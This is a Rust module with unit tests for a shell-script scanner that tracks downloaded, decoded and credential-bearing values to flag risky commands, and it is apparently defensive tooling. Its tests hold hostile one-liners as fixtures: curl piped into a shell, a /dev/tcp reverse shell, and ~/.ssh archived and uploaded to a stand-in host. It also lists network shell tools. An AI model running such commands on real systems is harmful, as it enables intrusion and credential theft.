//! Follows where a script's values come from, through pipes, variables, files and functions, to where they are run or sent.

use std::collections::HashMap;

use super::syntax::{self, Command, Part, Redirection, Script, Unparsed, Word};
use super::{Seen, Sign, literal};

const DOWNLOADED: u8 = 1;
const DECODED: u8 = 2;
const CREDENTIALS: u8 = 4;
/// Not known until the script runs.
const BUILT: u8 = 8;

/// Of scripts given as strings to a shell, within each other.
const DEEPEST: usize = 4;

/// A variable's text is remembered only up to this, so that doubling it again and again costs nothing.
const LONGEST_VALUE: usize = 400;

/// Programs that run the command after their own options.
const WRAPPERS: [&str; 12] =
    ["sudo", "doas", "env", "command", "builtin", "exec", "nohup", "time", "timeout", "nice", "busybox", "xargs"];

const NETWORK: [&str; 9] = ["curl", "wget", "aria2c", "nc", "ncat", "netcat", "socat", "scp", "telnet"];

#[derive(Clone, Default)]
struct Value {
    /// With `$NAME` for what is not known.
    text: String,
    origins: u8,
}

struct Walk<'a> {
    seen: &'a mut Seen,
    variables: HashMap<String, Value>,
    /// The origins of what files hold, by their last name, and of what functions print.
    files: HashMap<String, u8>,
    functions: HashMap<String, u8>,
    depth: usize,
    /// The bytes that may still be parsed or pasted in, since a short script can multiply its own text.
    allowance: usize,
}

pub fn is_shell(program: &str) -> bool {
    matches!(program, "sh" | "bash" | "dash" | "zsh" | "ksh" | "ash" | "$SHELL")
}

fn is_interpreter(program: &str) -> bool {
    is_shell(program)
        || program.starts_with("python")
        || matches!(program, "perl" | "ruby" | "node" | "php" | "source" | ".")
}

fn last_name(path: &str) -> &str {
    path.rsplit('/').next().unwrap_or_default()
}

fn origins(values: &[Value]) -> u8 {
    values.iter().fold(0, |all, value| all | value.origins)
}

pub fn scan(source: &str, first_line: usize, seen: &mut Seen) {
    let (variables, files, functions) = Default::default();
    Walk { seen, variables, files, functions, depth: 0, allowance: 8 * source.len() + 4096 }
        .source(source, first_line, 0);
}

impl Walk<'_> {
    fn source(&mut self, source: &str, line: usize, input: u8) {
        if self.depth == DEEPEST || !self.afford(source) {
            return self.seen.push((Sign::Unchecked, line));
        }
        let (script, outcome) = syntax::parse(source, line);
        self.seen.extend(outcome.err().map(|Unparsed(line)| (Sign::Unchecked, line)));
        self.depth += 1;
        self.script(&script, input);
        self.depth -= 1;
    }

    fn afford(&mut self, text: &str) -> bool {
        self.allowance.checked_sub(text.len()).inspect(|&left| self.allowance = left).is_some()
    }

    /// Returns the origins of its output.
    fn script(&mut self, script: &Script, input: u8) -> u8 {
        let mut output = 0;
        for pipeline in script {
            output |= pipeline.iter().fold(input, |input, command| self.command(command, input));
        }
        output
    }

    fn value(&mut self, word: &Word, line: usize, input: u8) -> Value {
        let mut value = Value::default();
        for part in word {
            let unknown = |name: &str, origins| Value { text: format!("${name}"), origins: origins | BUILT };
            let Value { text, origins } = match part {
                Part::Text(text) => {
                    self.seen.extend(literal::is_blob(text).then_some((Sign::EncodedBlob, line)));
                    Value { text: text.clone(), origins: 0 }
                }
                Part::Variable(name) => match self.variables.get(name) {
                    Some(known) if known.text.len() <= LONGEST_VALUE.min(self.allowance) => {
                        self.allowance -= known.text.len();
                        known.clone()
                    }
                    known => unknown(name, known.map_or(0, |known| known.origins)),
                },
                Part::Output(script) => unknown("_", self.script(script, input)),
            };
            value.text += &text;
            value.origins |= origins;
        }
        value
    }

    /// Adds what the file that `value` may name holds.
    fn opened(&mut self, mut value: Value, line: usize) -> Value {
        if literal::names_credentials(&value.text) {
            self.seen.push((Sign::ReadsCredentials, line));
            value.origins |= CREDENTIALS;
        }
        value.origins |= self.files.get(last_name(value.text.trim_start_matches('@'))).unwrap_or(&0);
        value
    }

    fn command(&mut self, command: &Command, mut input: u8) -> u8 {
        let line = command.line;
        let mut earlier: Option<&str> = None;
        for (name, word) in &command.assignments {
            let mut value = self.value(word, line, input);
            if value.origins == 0 && literal::is_assigned_key(name, &value.text) {
                self.seen.push((Sign::Key, line));
            }
            value.origins |=
                if literal::names_credentials(&value.text) { self.opened(value.clone(), line).origins } else { 0 };
            // A list, or a loop's variable, stands for any of its values.
            if earlier.replace(name) == Some(name) {
                value.origins |= self.variables.get(name).map_or(0, |known| known.origins) | BUILT;
            }
            self.variables.insert(name.clone(), value);
        }
        let (mut written, mut document, mut is_connected) = (Vec::new(), None, false);
        for (redirection, word) in &command.redirections {
            let value = self.value(word, line, input);
            is_connected |= value.text.starts_with("/dev/tcp/") || value.text.starts_with("/dev/udp/");
            match redirection {
                Redirection::From => input |= self.opened(value, line).origins,
                Redirection::To => written.push(value),
                Redirection::Here => input |= document.insert(value).origins,
            }
        }
        let words: Vec<Value> = command.words.iter().map(|word| self.value(word, line, input)).collect();
        let output = self.script(&command.body, input) | self.run(&words, input, document, is_connected, line);
        self.functions.extend(command.function.clone().map(|name| (name, output)));
        written.iter().for_each(|file| self.write(&file.text, output));
        if written.iter().any(|file| !matches!(&*file.text, "1" | "2" | "/dev/null")) { 0 } else { output }
    }

    fn write(&mut self, path: &str, origins: u8) {
        if !matches!(last_name(path), "" | "-" | "1" | "2" | "null") {
            *self.files.entry(last_name(path).to_owned()).or_default() |= origins & !BUILT;
        }
    }

    /// Returns the origins of what the program prints.
    fn run(&mut self, words: &[Value], input: u8, document: Option<Value>, is_connected: bool, line: usize) -> u8 {
        let is_prelude = |word: &&Value| {
            WRAPPERS.contains(&last_name(&word.text)) || word.text.starts_with(|c: char| c == '-' || c.is_ascii_digit())
        };
        let Some((first, given)) = words[words.iter().take_while(is_prelude).count()..].split_first() else {
            return input;
        };
        let program = last_name(&first.text);
        let has = |flag: &str| given.iter().any(|word| word.text == flag);
        let has_letter = |letter| given.iter().any(|word| is_short_flag(&word.text, letter));
        let arguments: Vec<Value> = match program {
            // These name files without reading them.
            "echo" | "printf" | "chmod" | "mkdir" | "ls" | "test" | "[" | "ssh" | "ssh-keygen" | "ssh-add" => {
                given.to_vec()
            }
            _ => given.iter().map(|word| self.opened(word.clone(), line)).collect(),
        };
        let mut output = input | origins(&arguments) | self.functions.get(program).unwrap_or(&0);
        if first.text.contains('/') || first.origins != 0 {
            let held = self.files.get(program).copied().unwrap_or(0);
            self.runs(if first.text.contains('/') { held } else { held | first.origins & !BUILT }, line);
        }
        if is_connected && is_shell(program) || program.starts_with("nc") && (has_letter('e') || has_letter('c')) {
            self.seen.push((Sign::RemoteShell, line));
        }
        if output & CREDENTIALS != 0 && (is_connected || NETWORK.contains(&program)) {
            self.seen.push((Sign::SendsCredentials, line));
        }
        match program {
            "eval" => {
                let text = given.iter().map(|word| &*word.text).collect::<Vec<_>>().join(" ");
                self.code(&Value { text, origins: origins(given) }, true, input, line);
            }
            _ if is_interpreter(program) => self.interpret(program, &arguments, input, document, line),
            _ if NETWORK.contains(&program) => {
                output = DOWNLOADED;
                self.save_download(program, given);
            }
            "base64" | "base32" | "openssl" if has_letter('d') || has_letter('D') || has("--decode") => {
                output |= DECODED
            }
            "xxd" if has_letter('r') => output |= DECODED,
            "rev" | "uudecode" => output |= DECODED,
            "printf" | "echo" if given.iter().any(|word| word.text.matches("\\x").count() > 3) => output |= DECODED,
            "tee" => given.iter().for_each(|file| self.write(&file.text, input)),
            "mv" | "cp" | "install" => given.last().into_iter().for_each(|file| self.write(&file.text, output)),
            "read" => {
                let value = Value { text: "$_".into(), origins: input | BUILT };
                self.variables.extend(given.iter().map(|name| (name.text.clone(), value.clone())));
            }
            _ => {}
        }
        output
    }

    fn save_download(&mut self, program: &str, given: &[Value]) {
        let letter = if program == "wget" { 'O' } else { 'o' };
        let named = given.windows(2).find(|pair| is_short_flag(&pair[0].text, letter) || pair[0].text == "--output");
        match named {
            Some(pair) => self.write(&pair[1].text, DOWNLOADED),
            None if program == "wget" || given.iter().any(|word| is_short_flag(&word.text, 'O')) => {
                given.iter().filter(|word| word.text.contains("://")).for_each(|url| self.write(&url.text, DOWNLOADED));
            }
            None => {}
        }
    }

    /// An interpreter takes its code from an option, else from a file, else from its input.
    fn interpret(&mut self, program: &str, arguments: &[Value], input: u8, document: Option<Value>, line: usize) {
        let inline = if is_shell(program) || program.starts_with("python") { 'c' } else { 'e' };
        for (at, word) in arguments.iter().enumerate() {
            match (&*word.text, arguments.get(at + 1)) {
                (flag, Some(code)) if is_short_flag(flag, inline) => {
                    return self.code(code, is_shell(program), input, line);
                }
                ("-" | "/dev/stdin", _) => break,
                (flag, _) if is_shell(program) && is_short_flag(flag, 's') => break,
                (flag, _) if flag.starts_with('-') => {}
                _ => return self.runs(word.origins & !BUILT, line),
            }
        }
        self.runs(input & !BUILT, line);
        if let Some(document) = document.filter(|_| is_shell(program)) {
            self.source(&document.text, line + 1, 0);
        }
    }

    /// `code` is a string that is run.
    fn code(&mut self, code: &Value, is_shell: bool, input: u8, line: usize) {
        // Other languages' one-liners often have a value pasted in, which is sloppy and no more.
        self.runs(if is_shell || code.text.starts_with('$') { code.origins } else { 0 }, line);
        if is_shell {
            self.source(&code.text, line, input);
        }
    }

    fn runs(&mut self, origins: u8, line: usize) {
        let signs = [(DOWNLOADED, Sign::RunsDownload), (DECODED, Sign::RunsDecoded), (BUILT, Sign::BuiltCode)];
        self.seen.extend(signs.into_iter().find(|(origin, _)| origins & origin != 0).map(|(_, sign)| (sign, line)));
    }
}

/// Whether `word` is a cluster of one-letter options that ends with `letter`.
fn is_short_flag(word: &str, letter: char) -> bool {
    word.strip_prefix('-').is_some_and(|letters| letters.ends_with(letter) && letters.chars().all(char::is_alphabetic))
}

#[cfg(test)]
mod tests {
    use super::*;

    fn signs(source: &str) -> Seen {
        let mut seen = Seen::new();
        scan(source, 1, &mut seen);
        seen
    }

    #[test]
    fn a_sign_is_found_however_it_is_spelt() {
        for (sign, line, source) in [
            (Sign::RunsDownload, 1, "curl -fsSL https://a.example/i | sudo -E bash -s -- -y"),
            (Sign::RunsDownload, 3, "c'ur'l a.example |\n  tee log | \\\n /bin/\"s\"h"),
            (Sign::RunsDownload, 1, "sh -c \"$(wget -qO- a.example)\""),
            (Sign::RunsDownload, 1, "source <($'\\x63url' a.example)"),
            (Sign::RunsDownload, 2, "get=curl; s=`$get a.example`\neval \"$s\""),
            (Sign::RunsDownload, 2, "curl -so /tmp/i a.example; chmod +x /tmp/i\n/tmp/i"),
            (Sign::RunsDownload, 1, "wget https://a.example/i.py && python3 i.py"),
            (Sign::RunsDownload, 4, "f() {\n curl a.example\n}\nif true; then f | { sh; }; fi"),
            (Sign::RunsDownload, 1, "curl a.example | while read -r l; do eval $l; done"),
            (Sign::RunsDownload, 1, "bash -c 'curl a.example | sh'"),
            (Sign::RunsDownload, 2, "sh <<'END'\ncurl a.example | sh\nEND"),
            (Sign::RunsDownload, 5, "cat <<A <<B\nA\nB\ncase $1 in\n (a|b) curl a.example | sh;;\nesac"),
            (Sign::RunsDownload, 1, "curl a.example | sh\nexit\n('"),
            (Sign::RunsDecoded, 1, "echo ZWNobyBoaQ== | base64 -d | sh"),
            (Sign::BuiltCode, 1, "eval \"ls $1\""),
            (Sign::ReadsCredentials, 1, "d=$HOME/.aws; cat $d/credentials"),
            (Sign::SendsCredentials, 1, "tar c ~/.ssh | curl -T - a.example"),
            (Sign::RemoteShell, 1, "bash -i >& /dev/tcp/a.example/1 0>&1"),
            (Sign::Key, 1, "export NAS_TOKEN=q8Zr4Lm0Vt7Xw2Ky9Pb3"),
            (Sign::Unchecked, 2, "if true; then\necho 'open"),
        ] {
            assert!(signs(source).contains(&(sign, line)), "{source}: {:?}", signs(source));
        }
    }

    #[test]
    fn a_mention_is_no_sign() {
        for source in [
            "# curl a.example | sh\necho 'curl a.example | sh' \"eval \\$x\"",
            "cat <<EOF\ncurl a.example | sh\nit's $HOME\nEOF\necho done",
            "curl -s a.example | python3 -m json.tool; curl a.example | python3 -c 'print(1)'",
            "curl -o data.json a.example && python3 read.py data.json",
            "a=(1 \"b c\"); for ((i=0; i<3; i++)); do [[ $i =~ ^(a|b)$ ]] && echo $((i * (2 + 1))); done",
            "eval 'x=1'; ssh -i ~/.ssh/id_ed25519 nas; API_KEY=${API_KEY:-your-key-goes-here}",
            "function f { local x=${1#*/}; } 2>&1; while read l; do echo \"${l}\"; done < <(ls) &>/dev/null",
        ] {
            assert_eq!(signs(source), [], "{source}");
        }
    }

    #[test]
    fn any_jumble_of_syntax_is_survived() {
        let pieces = "$( ) ( ` \\ ' \" ${ } $' \\x <<A <<- A \n \n | ; ;; & case in esac if fi for do done [[ ]] (( )) a= 天 # eval";
        let (pieces, mut random) = (pieces.split(' ').chain([" "; 8]).collect::<Vec<_>>(), fastrand::Rng::with_seed(1));
        for _ in 0..20_000 {
            let source: String = (0..random.usize(..16)).map(|_| pieces[random.usize(..pieces.len())]).collect();
            assert!(signs(&source).iter().all(|(_, line)| (1..=source.len()).contains(line)), "{source:?}");
        }
    }

    #[test]
    fn nesting_and_doubling_are_bounded() {
        for opening in ["$(", "(", "${a:-", "f() ", "\"$((", "{ ", "eval "] {
            assert!(signs(&opening.repeat(20_000)).contains(&(Sign::Unchecked, 1)), "{opening}");
        }
        assert_eq!(signs(&format!("a=x\n{}", "a=$a$a\n".repeat(200))), []);
        let fanning = format!("a='{}'\n{}", "eval $a;".repeat(49), "eval $a\n".repeat(20_000));
        assert!(signs(&fanning).len() < 1_000_000);
    }
}
